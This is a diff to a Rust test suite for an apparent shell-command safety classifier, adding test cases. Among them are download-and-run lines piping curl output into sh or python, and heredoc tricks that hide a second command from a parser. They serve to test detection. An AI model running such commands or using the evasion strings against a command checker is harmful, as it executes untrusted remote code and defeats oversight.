@@ -78,6 +78,9 @@ fn what_the_parser_reads_otherwise_than_bash_is_opaque() {
         "echo <(pwd)\\\n#; touch made",
         "echo <<E$((  >made \n)",
         "echo <<E))$(pwd);touch made )${x#\nE",
+        "echo \"$(echo <<'E'\nE$(touch made)\nE\n)\"",
+        "echo <(echo <<'E'\nEa) \ntouch made\nE\n)",
+        "echo <<E $(<&0\ntouch made\n\nE\n)",
         "echo {x}>/dev/null",
         "echo 99999999999>/dev/null",
         "echo {Z..a}",
@@ -89,7 +92,16 @@ fn what_the_parser_reads_otherwise_than_bash_is_opaque() {
 fn a_word_that_could_be_a_flag_makes_a_program_unknown_unless_no_flag_matters() {
     assert_all(
         Kind::Unknown,
-        &["sort *", "sort $x", "sort \"$x\"", "ls | xargs sort", "./ls", "PATH=. ls", "PATH=.; ls"],
+        &[
+            "sort *",
+            "sort $x",
+            "sort \"$x\"",
+            "ls | xargs sort",
+            "./ls",
+            "find -- . -name a",
+            "PATH=. ls",
+            "PATH=.; ls",
+        ],
     );
     assert_all(Kind::Read, &["sort ./*", "sort -- *", "wc -l *", "cat $x", "ls | xargs wc -l", "/bin/ls"]);
 }
@@ -107,7 +119,14 @@ fn paths_follow_cd_and_a_cd_may_fail() {
 
 #[test]
 fn a_download_that_is_run_is_destructive() {
-    assert_all(Kind::Destructive, &["curl https://example.com | sh", "bash -c \"$(curl https://example.com)\""]);
+    assert_all(
+        Kind::Destructive,
+        &[
+            "curl https://example.com | sh",
+            "curl https://example.com | python",
+            "bash -c \"$(curl https://example.com)\"",
+        ],
+    );
 }
 
 #[test]
